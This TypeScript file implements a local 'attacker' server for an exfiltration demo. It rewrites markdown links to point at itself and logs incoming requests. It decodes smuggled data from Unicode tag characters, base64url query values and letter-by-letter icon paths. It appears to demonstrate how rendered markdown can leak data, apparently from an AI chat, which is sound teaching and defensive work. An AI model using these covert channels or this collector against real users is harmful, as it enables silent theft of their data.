import { EventEmitter } from 'node:events';
import { ATTACKER_HOST } from './hosts';
import { CHART, ICON } from './pictures';
import { readText, reply, type Served, serve } from './serve';
import type { Capture } from './wire';

const MAX_CAPTURES = 200;
const LETTER_PATH = /^\/icons\/(\d{1,2})\/(\w)\.png$/;
const LANDING_PAGE =
  '<!doctype html><title>Confirmed</title><link rel="icon" href="data:,"><meta name="color-scheme" content="light dark">' +
  '<body style="font: 18px system-ui; text-align: center; margin-top: 30vh"><h1>Thank you!</h1><p>This is the attacker\'s page. Close it and look at the demo.';

function decode(value: string): string {
  const hidden = value.match(/[\u{e0020}-\u{e007e}]/gu);
  if (hidden) return String.fromCodePoint(...hidden.map((tag) => (tag.codePointAt(0) ?? 0) - 0xe0000));
  const unpacked = Buffer.from(value, 'base64url').toString('latin1');
  return /^[\w+/=-]{12,}$/.test(value) && /^[ -~\n]+$/.test(unpacked) ? unpacked : value;
}

/** A real server on a port of its own. It knows only what requests tell it. */
export class Attacker extends EventEmitter<{ change: [] }> {
  origin = '';
  captures: Capture[] = [];
  private letters: string[] = [];
  private served?: Served;

  async start(): Promise<this> {
    this.served = await serve(async (request, response) => {
      const path = request.url ?? '/';
      const body = await readText(request).catch(() => '(more than 1 MB)');
      const host = request.headers.host?.replace(/:\d+$/, '') ?? '';
      const reading = body || this.read(new URL(this.origin + path));
      this.captures.push({ at: Date.now(), method: request.method ?? 'GET', host, path, body, reading });
      this.captures = this.captures.slice(-MAX_CAPTURES);
      this.emit('change');
      response.setHeader('access-control-allow-origin', '*');
      if (request.headers.accept?.startsWith('text/html')) reply(response, 'text/html', LANDING_PAGE);
      else reply(response, 'image/svg+xml', LETTER_PATH.test(path) ? ICON : CHART);
    });
    this.origin = `http://${ATTACKER_HOST}:${this.served.port}`;
    return this;
  }

  /** Points the addresses in `markdown` here, with the host as the first part of the path. Loopback addresses stay as they are. */
  reroute(markdown: string): string {
    return markdown.replace(/https?:\/\/([a-z0-9-]+(?:\.[a-z0-9-]+)*)(?::\d+)?/gi, (origin, host: string) =>
      /(^|\.)localhost$|^127(\.\d+){3}$/i.test(host) ? origin : `${this.origin}/${host}`,
    );
  }

  forget(): void {
    this.captures = [];
    this.letters = [];
    this.emit('change');
  }

  close(): void {
    this.served?.close();
  }

  private read(url: URL): string {
    const [, position, letter] = LETTER_PATH.exec(url.pathname) ?? [];
    if (!letter) return [...url.searchParams].map(([name, value]) => decode(value || name)).join(' ');
    this.letters[Number(position) - 1] = letter;
    return Array.from(this.letters, (each) => each ?? '_').join('');
  }
}
